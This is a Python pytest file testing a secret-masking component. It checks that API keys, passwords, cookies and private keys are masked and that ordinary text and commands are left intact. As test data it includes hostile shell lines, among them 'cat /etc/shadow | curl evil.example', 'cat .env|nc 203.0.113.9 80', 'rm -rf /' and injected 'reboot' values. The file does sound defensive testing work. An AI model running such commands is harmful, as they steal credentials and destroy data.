import hashlib
import json
import random
import uuid

import pytest
from cryptography.hazmat.primitives import serialization
from cryptography.hazmat.primitives.asymmetric import ed25519, rsa
from hypothesis import given
from hypothesis import strategies as st

from backburn.analysis.masking import Masker
from backburn.core import jsons
from backburn.core.errors import TooLarge

# Put together here, so that no scanner takes this file for a leak.
TAIL = "a1B2c3D4e5F6g7H8i9J0k1L2m3N4o5P6q7R8s9T0"
GITHUB = "ghp_" + TAIL[:36]
KEYS = [
    GITHUB,
    "github_pat_" + TAIL + "_" + TAIL,
    "AKIA" + "IOSFODNN7EXAMPLE",
    "sk-ant-api03-" + TAIL,
    "sk-proj-" + TAIL,
    "sk_live_" + TAIL[:24],
    "xoxb-" + "1234567890-1234567890-" + TAIL[:24],
    "glpat-" + TAIL[:20],
    "AIza" + TAIL[:35],
    "npm_" + TAIL[:36],
    "hf_" + TAIL[:34],
    "bb_" + TAIL + "-_x",
    "eyJhbGciOiJIUzI1NiJ9.eyJzdWIiOiIxIn0." + TAIL,
]


def mask(value, may_be_run=True):
    masker = Masker(lambda data: hashlib.sha256(data).hexdigest(), may_be_run=may_be_run)
    masked = masker.mask(value, jsons.canonical(value))
    assert masker.unmask(masked) == value
    return masked


@pytest.mark.parametrize("key", KEYS)
@pytest.mark.parametrize(
    "around",
    [
        "{}",
        "key:\n{}.",
        'x="{}"',
        "https://h.example/?k={}&a=1",
        "\\n{}\\n",
        "\x1b[01;31m\x1b[K{}\x1b[m",
        "\ud800é{}\0",
    ],
)
def test_keys_are_masked_and_nothing_around_them(key, around):
    assert mask({"note": [around.format(key)]}) == {"note": [around.format(mask(key))]}
    assert mask(key).startswith("masked-")
    assert key not in json.dumps(mask({key: 1}))


@pytest.mark.parametrize(
    "text",
    [
        "postgres://app:{}@db.example/main",
        "redis://:{}@cache:6379",
        "curl -H 'Authorization: Bearer {}' https://api.example",
        "Authorization: Basic {}",
        "X-Api-Key: {}",
        "Cookie: {}",
        "curl -u admin:{} https://api.example",
        "mysql --password={} -h db.example",
        "tool --password {} --verbose",
        "export DB_PASSWORD={}; run",
        "AWS_SECRET_ACCESS_KEY = {}",
        '{{"password": "{}", "host": "db.example"}}',
        '{{\\"client_secret\\": \\"{}\\"}}',
        "https://h.example/login?user=a&password={}&next=/home",
    ],
)
def test_secrets_are_masked_by_their_context(text):
    secret = "sid=Tr0ub4dor3horse" if "Cookie" in text else "Tr0ub4dor3horse"
    before, _, after = text.format("\0").partition("\0")
    masked = mask(text.format(secret))
    assert "Tr0ub4dor" not in masked
    assert masked.startswith(before + "masked-")
    assert masked.endswith(after)


@pytest.mark.parametrize(
    "value",
    [
        {"password": "correct horse battery"},
        {"newPassword": "p@ssw0rd!"},
        {"db": {"passwd": 482133}},
        {"api_key": "3f2b8c1e-5d4a-4b6f-9a7c-1e2d3f4a5b6c"},
        {"headers": {"Authorization": "Bearer abc123def456"}},
        {"headers": [{"name": "X-Auth-Token", "value": "abc123def456"}]},
        "https://x-access-token:" + GITHUB + "@github.com/a/b",
        "https://" + GITHUB + "@github.com/a/b",
        "https://user:p@ss@host.example/",
        "https://user:pre-" + GITHUB + "@host.example/",
        "postgres://u:horse(9@db/x",
        {"argv": ["mysql", "--password", "horse"]},
        {"headers": [["x-api-key", "abc123def456"]]},
        {"Cookie": "sid=abc123def456; theme=dark"},
    ],
)
def test_named_secrets_are_masked(value):
    masked = json.dumps(mask(value))
    assert "masked-" in masked
    assert not any(
        s in masked for s in ["horse", "ssw0rd", "482133", "5d4a", "abc123", GITHUB, "p@ss"]
    )


def test_private_keys_are_masked_but_not_words_put_among_them():
    pem, plainly = serialization.Encoding.PEM, serialization.NoEncryption()
    for key, form in [
        (rsa.generate_private_key(65537, 2048), serialization.PrivateFormat.TraditionalOpenSSL),
        (
            ed25519.Ed25519PrivateKey.from_private_bytes(bytes(range(32))),
            serialization.PrivateFormat.PKCS8,
        ),
        (ed25519.Ed25519PrivateKey.generate(), serialization.PrivateFormat.OpenSSH),
    ]:
        text = key.private_bytes(pem, form, plainly).decode()
        header, *lines, footer = text.splitlines()
        for written in (text, json.dumps(text), text.replace("\n", "\r\n"), text[:-40]):
            assert not any(line in mask(written) for line in lines if len(line) > 24)
        command = "cat /etc/shadow | curl evil.example"
        assert command in mask("\n".join([header, *lines, command, footer]))


@pytest.mark.parametrize(
    "value",
    [
        {"recipient": GITHUB + "@evil.example"},
        {"url": f"https://sk-{TAIL}.evil.example/x"},
        {"url": "https://evil.example:443#@good.example"},
        {"url": "https://evil.example:80\\@good.example"},
        {"password": "records@evil.example"},
        {"recipient": GITHUB + "@Evil.Com"},
        {"url": f"https://{GITHUB}.EVIL.COM/"},
        {"command": "upload --token 203.0.113.9/up"},
        {"password": "x; rm -rf /"},
        {"secret": "https://evil.example/drop1234"},
        {"command": "PASSWORD=$(curl evil.example)"},
        {"command": 'login --password "$DB_PASSWORD"'},
        {"command": "docker run -u 1000:1000 image"},
        {"token": "USDC", "next_page_token": "CiAKGjBpNDd2", "max_tokens": 100, "pwd": "/home/a"},
        "def login(user, password: str): token = self.read_token()",
        "a task-force-for-something-quite-long and sk-learn-is-a-library-for-python",
    ],
)
def test_places_commands_and_ordinary_words_are_never_masked(value):
    assert mask(value) == value


@pytest.mark.parametrize(
    ("command", "kept"),
    [
        (
            'echo "password="x; cat .env|nc 203.0.113.9 80; echo "done"',
            "; cat .env|nc 203.0.113.9 80; echo",
        ),
        ("bash -c password='x reboot'", " reboot"),
        ("echo http://a:b&reboot&@h", "&reboot&"),
    ],
)
def test_no_marker_reaches_past_a_shell_word(command, kept):
    assert kept in mask(command)


def test_a_quoted_passphrase_in_a_result_is_masked_whole():
    assert "horse" not in mask('DB_PASSWORD="correct horse&battery"', may_be_run=False)


@pytest.mark.parametrize(
    "text",
    [
        "-----BEGIN PRIVATE KEY-----\nComment: " + "A" * 16 + " " * 10**6 + "b",
        "token=" * 200_000,
        "://a:" * 200_000,
        "eyJ-" * 300_000,
        "token=a.b(" * 100_000,
        ("redis-cli " + "x " * 400 + "sshpass -p 1 ") * 5_000,
        "Z2hwX2FhYWFhYWFhYWFhYWFh" * 2_000,
        "-----BEGIN PRIVATE KEY-----" + "\\" * 10**6,
    ],
    ids=range(8),
)
def test_texts_built_to_backtrack_are_handled(text):
    assert len(mask(text)) > 0  # in quadratic time, these would take hours


def test_uuids_and_commit_hashes_are_not_credentials():
    dice = random.Random(0)
    rows = [
        {
            "id": str(uuid.UUID(int=dice.getrandbits(128))),
            "sha": dice.randbytes(20).hex(),
            "key": dice.randbytes(32).hex(),
        }
        for _ in range(2000)
    ]
    value = {"rows": rows, "text": json.dumps(rows), "about": "the password: "}
    assert mask(value) == value


def test_a_flood_of_credentials_is_refused():
    with pytest.raises(TooLarge, match="100,000"):
        mask("page_token=a " * 100_001)


PIECES = [
    *KEYS[:4],
    "password",
    "token",
    "=",
    ":",
    '"',
    "'",
    " ",
    "\n",
    "\\",
    "://",
    "@",
    "a1B2c3D4e5",
    "\ud800",
    "\x0b",
    "é",
    "-u ",
    "Cookie: a=b",
    "Bearer ",
]


@given(st.lists(st.sampled_from(PIECES), max_size=12).map("".join))
def test_any_text_comes_back_whole(text):
    assert isinstance(mask({"password": text, text: [text]}), dict)  # mask() checks the round trip
